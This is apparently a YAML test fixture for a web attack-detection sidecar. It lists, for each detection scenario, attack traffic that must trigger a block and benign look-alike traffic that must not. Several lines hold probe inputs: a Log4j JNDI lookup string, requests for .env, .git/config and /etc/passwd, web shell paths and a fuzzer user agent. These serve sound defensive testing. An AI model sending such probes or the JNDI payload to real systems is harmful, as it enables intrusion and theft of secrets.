# For each default scenario, traffic that must fire it and traffic that only looks alike.
#
# A line of `events` is a series: it starts `at` a time, and repeats so many `times`, `every` so
# long (1s). <n> is the turn from 0, and NN is two octets that differ on each turn. Unless `is` says
# otherwise, the app answered `request` with `status`, and the sidecar decides whether to report it.
# `attacks` is all that must be found.

hammering:
  - case: a hundred refusals within a minute
    events: { times: 100, every: 590ms, is: refused }
    attacks: hammering blocks 203.0.113.7 for 10m
  - case: one short
    events: { times: 99, every: 10ms, is: refused }
  - case: an eager poller, for an hour
    events: { times: 5900, every: 610ms, is: refused }
  - case: refusals that the client did not bring on itself
    events:
      - { times: 200, every: 10ms, is: refused by tightening }
      - { times: 200, every: 10ms, is: refused by shared }
      - { times: 200, every: 10ms, is: refused by shadow }

scanning:
  - case: a word list
    events: { times: 10, request: GET /word<n>, status: 404 }
    attacks: scanning blocks 203.0.113.7 for 30m
  - case: a word list that fetches the home page in between
    events:
      - { times: 12, request: GET /word<n>, status: 404 }
      - { times: 12, request: GET /, status: 200 }
    attacks: scanning blocks 203.0.113.7 for 30m
  - case: missing icons
    events:
      - { times: 20, request: GET /favicon.ico, status: 404 }
      - { times: 20, request: GET /apple-touch-icon.png, status: 404 }
      - { times: 40, every: 50ms, request: GET /img/<n>.jpg, status: 404 }
  - case: one missing path, thousands of times
    events: { times: 3000, every: 10ms, request: GET /status, status: 404 }
  - case: a crawler on a site where half the links are dead
    events:
      - { times: 2000, every: 100ms, request: GET /old<n>, status: 404 }
      - { times: 2000, every: 100ms, request: GET /new<n>, status: 200 }
  - case: a crawler that checks articles which are gone
    events: { times: 50, request: GET /2019/05/post<n>, status: 404 }
  - case: package clients
    events:
      - { times: 30, request: GET /debian/dists/stable/main/i18n/translation-<n>, status: 404 }
      - { times: 30, request: GET /maven/org/x/<n>/x.pom, status: 404 }
      - { times: 30, request: GET /example.org/m<n>/@v/list, status: 404 }
  - case: an API client that looks up records which were deleted
    events: { times: 200, every: 100ms, request: GET /api/orders/9000<n>, status: 404 }

slow_scanning:
  - case: a guess every ten seconds
    events: { times: 100, every: 10s, request: GET /word<n>, status: 404 }
    attacks: slow_scanning blocks 203.0.113.7 for 30m
  - case: a dead link every minute, all day
    events: { times: 1000, every: 1m, request: GET /old<n>, status: 404 }

word_list_scanning:
  - case: one name in many folders, slowly
    events: { times: 15, every: 3m, request: GET /site<n>/backup, status: 404 }
    attacks: word_list_scanning blocks 203.0.113.7 for 30m
  - case: browsing a mirror, whose folders redirect to their own slash
    events: { times: 30, every: 10s, request: GET /pkg<n>/src, status: 301 }

repeated_probing:
  - case: a crawler's name on a short list of secrets
    events: { times: 60, every: 100ms, request: GET /.env, status: 404, agent: examplebot }
    attacks: repeated_probing blocks 203.0.113.7 for 1h
  - case: a crawler that retries a link every minute
    events: { times: 100, every: 1m, request: GET /.env, status: 404, agent: examplebot }

script_probing:
  - case: a list of web shells
    events: { times: 3, every: 1h, request: GET /shell<n>.php, status: 404 }
    attacks: script_probing blocks 203.0.113.7 for 1h
  - case: one old bookmark
    events: { times: 30, every: 1h, request: GET /index.php, status: 404 }

wordpress_probing:
  - case: a login that is not there
    events: { request: GET /wp-login.php, status: 404 }
    attacks: wordpress_probing blocks 203.0.113.7 for 1h
  - case: one that is
    events: { times: 20, request: GET /wp-login.php, status: 200 }

exploit_probing:
  - case: a look-up for Log4j
    events: { request: "GET /?q=%24%7Bjndi:ldap://example.com/a%7D", status: 200 }
    attacks: exploit_probing blocks 203.0.113.7 for 1h
  - case: a template's placeholder, and a search for a file's name
    events:
      - { times: 5, request: "GET /users/%24%7Bname%7D", status: 404 }
      - { times: 5, request: "GET /search?q=/etc/passwd", status: 200 }

scanner_agent:
  - case: a tool that names itself
    events: { agent: Fuzz Faster U Fool v2.1.0 }
    attacks: scanner_agent blocks 203.0.113.7 for 1h
  - case: tools that people use
    events: [{ agent: curl/8.5.0 }, { agent: python-requests/2.32.3 }]

protocol_probing:
  - case: other protocols
    events: { times: 3, every: 10m, is: invalid not_http }
    attacks: protocol_probing blocks 203.0.113.7 for 1h
  - case: a browser that was sent to the plain port with https
    events: { times: 12, is: invalid tls_handshake }

proxy_probing:
  - case: looking for an open proxy
    events: { is: invalid connect }
    attacks: proxy_probing blocks 203.0.113.7 for 1h
  - case: a program inside the network with a wrong proxy setting
    events: { times: 20, client: 10.0.0.7, is: invalid connect }

blind_guessing:
  - case: guesses with an answer that says nothing, between logins of the guesser's own
    events:
      - { times: 30, is: unknown }
      - { times: 30, is: logged in, account: own<n> }
    attacks: blind_guessing blocks 203.0.113.7 for 15m
  - case: a few people who try again while the app is broken
    events: { times: 20, is: unknown, account: user<n> }

enumeration:
  - case: walking through ids
    config: "scenarios: { enumeration: on }"
    events: { times: 100, every: 100ms, request: GET /api/orders/9000<n>, status: 404 }
    attacks: enumeration blocks 203.0.113.7 for 10m
  - case: a cache that asks, and then stores
    config: "scenarios: { enumeration: on }"
    events:
      - { times: 300, every: 100ms, request: HEAD /cache/9000<n>, status: 404 }
      - { times: 300, every: 100ms, request: PUT /cache/9000<n>, status: 201 }

secret_probing:
  - case: one request
    events: { request: GET /.env, status: 404 }
    attacks: secret_probing blocks 203.0.113.7 for 1h
  - case: a site that answers everything with 200
    events: { times: 3, request: GET /app<n>/.git/config, status: 200 }
    attacks: secret_probing blocks 203.0.113.7 for 1h
  - case: reading, cloning and syncing a repository
    events:
      - { times: 9, request: GET /team/app/blob/main/.env.example, status: 200 }
      - { times: 9, request: GET /app/.git/info/refs, status: 200 }
      - { times: 9, request: GET /remote.php/dav/files/ann/app/.git/config, status: 200 }
      - { times: 9, request: GET /.well-known/acme-challenge/<n>, status: 404 }

tool_probing:
  - case: an installer in every likely folder
    events: { times: 6, every: 5m, request: GET /site<n>/install.php, status: 301 }
    attacks: tool_probing blocks 203.0.113.7 for 1h
  - case: a monitor that is turned away, and an owner at work
    events:
      - { times: 100, every: 10s, request: GET /actuator/health, status: 401 }
      - { times: 30, request: GET /phpmyadmin/page<n>.php, status: 200 }

redirect_sweep:
  - case: a word list that is only redirected
    events: { times: 20, request: GET /word<n>, status: 301 }
    attacks: redirect_sweep blocks 203.0.113.7 for 10m
  - case: a visitor who follows each redirect
    events:
      - { times: 100, every: 200ms, request: GET /page<n>, status: 301 }
      - { times: 100, every: 200ms, request: GET /page<n>/, status: 200 }
  - case: a crawler of a site that has moved, and downloads that are sent to a mirror
    events:
      - { times: 60, request: GET /blog/2020/post<n>, status: 301 }
      - { times: 60, request: GET /pool/p<n>.deb, status: 302 }

password_guessing:
  - case: one account, slowly
    events: { times: 15, every: 30s, is: failed }
    attacks: password_guessing blocks 203.0.113.7 for 15m
  - case: a guesser who logs in to an account of its own in between
    events:
      - { times: 16, is: failed }
      - { times: 16, is: logged in, account: own }
    attacks: password_guessing blocks 203.0.113.7 for 15m
  - case: someone who gets in at the ninth try, twice
    events:
      - { times: 8, is: failed }
      - { at: 10s, is: logged in }
      - { at: 2m, times: 8, is: failed }
  - case: an app whose own background calls get 401
    events: { times: 300, request: POST /wp-admin/admin-ajax.php, status: 401 }

login_flood:
  - case: posts that are all answered 200
    events: { times: 70, request: POST /user/login, status: 200 }
    attacks: login_flood blocks 203.0.113.7 for 15m
  - case: an office that signs in
    events:
      - { times: 200, request: POST /login, status: 302 }
      - { times: 200, is: logged in, account: user<n> }

wordpress_guessing:
  - case: XML-RPC, where a wrong password gets 200
    events: { times: 40, request: POST /xmlrpc.php, status: 200 }
    attacks: wordpress_guessing blocks 203.0.113.7 for 15m
  - case: editors who get in
    events: { times: 45, request: POST /wp-login.php, status: 302 }

credential_stuffing:
  - case: a list of accounts
    events: { times: 10, is: failed, account: user<n> }
    attacks: credential_stuffing blocks 203.0.113.7 for 30m
  - case: thirty people behind one address, who each retry once
    events:
      - { times: 30, is: failed, account: user<n> }
      - { at: 5s, times: 30, is: logged in, account: user<n> }
      - { times: 50, is: refused }

account_attack:
  - case: one account from ten addresses
    events: { times: 10, every: 20s, client: 203.0.<n>.1, is: failed }
    attacks: account_attack tightens api to 0.5 for 5m
  - case: its owner, on three devices
    events:
      - { times: 3, client: 203.0.<n>.1, is: failed }
      - { at: 1m, times: 3, client: 203.0.<n>.1, is: failed }
      - { at: 2m, times: 3, client: 203.0.<n>.1, is: failed }
      - { at: 3m, times: 3, client: 203.0.<n>.1, is: failed }

key_sharing:
  - case: a key that has leaked
    events: { times: 50, client: "key:acme", address: 203.0.<n>.1, is: key used }
    attacks: key_sharing blocks key:acme for 10m
  - case: a job that gets a new address every minute
    events: { times: 200, every: 1m, client: "key:acme", address: 203.0.<n>.1, is: key used }

swarm:
  - case: four addresses of one /24
    config: "scenarios: { hammering: { threshold: 1 } }"
    events: { times: 4, client: 198.51.100.<n>, is: refused }
    attacks:
      - hammering blocks 198.51.100.0 for 10m
      - hammering blocks 198.51.100.1 for 10m
      - hammering blocks 198.51.100.2 for 10m
      - hammering blocks 198.51.100.3 for 10m
      - swarm blocks 198.51.100.0/24 for 30m
  - case: two prefixes of one /48, with a threshold of two
    config: "scenarios: { hammering: { threshold: 1 }, swarm: { threshold: 2 } }"
    events: { times: 2, client: "2001:db8:7:1<n>::/64", is: refused }
    attacks:
      - hammering blocks 2001:db8:7:10::/64 for 10m
      - hammering blocks 2001:db8:7:11::/64 for 10m
      - swarm blocks 2001:db8:7::/48 for 30m
  - case: forty neighbours who are refused, and earn no block
    events: { times: 40, client: 198.51.100.<n>, is: refused }

spread_flood:
  - case: fifty clients within a minute
    events: { times: 50, client: 203.0.NN, is: refused }
    attacks: spread_flood tightens api to 0.5 for 5m
  - case: the same clients again and again
    events:
      - { times: 40, every: 10ms, client: 203.0.NN, is: refused }
      - { at: 20s, times: 40, every: 10ms, client: 203.0.NN, is: refused }
      - { at: 61s, times: 40, every: 10ms, client: 203.0.NN, is: refused }
  - case: refusals that a tightening causes, or cannot help
    events:
      - { times: 200, every: 10ms, client: 203.0.NN, is: refused by tightening }
      - { times: 200, every: 10ms, client: 203.1.NN, is: out of quota }

spread_stuffing:
  - case: failures leap on a busy tier
    events:
      - { times: 3000, every: 200ms, client: 203.1.NN, is: logged in, account: user<n> }
      - { times: 300, every: 2s, client: 203.2.NN, is: failed, account: user<n> }
      - { at: 8m, times: 100, every: 300ms, client: 203.3.NN, is: failed, account: list<n> }
    attacks: spread_stuffing tightens api to 0.5 for 5m
  - case: a flash crowd, of whom a tenth mistype
    events:
      - { times: 600, client: 203.1.NN, is: logged in, account: user<n> }
      - { times: 60, every: 10s, client: 203.2.NN, is: failed, account: user<n> }
      - { at: 8m, times: 3000, every: 20ms, client: 203.3.NN, is: logged in, account: fan<n> }
      - { at: 8m, times: 300, every: 200ms, client: 203.4.NN, is: failed, account: fan<n> }

stuffing_participant:
  - case: three accounts while the tier is under attack
    events:
      - { times: 30, client: 203.3.NN, is: failed, account: list<n> }
      - { at: 20s, times: 3, every: 20s, is: failed, account: other<n> }
    attacks:
      - spread_stuffing tightens api to 0.5 for 5m
      - stuffing_participant blocks 203.0.113.7 for 30m
  - case: three wrong passwords for one account at that time
    events:
      - { times: 30, client: 203.3.NN, is: failed, account: list<n> }
      - { at: 40s, times: 3, is: failed }
    attacks: spread_stuffing tightens api to 0.5 for 5m
  - case: three accounts on a quiet day
    events: { times: 3, is: failed, account: other<n> }
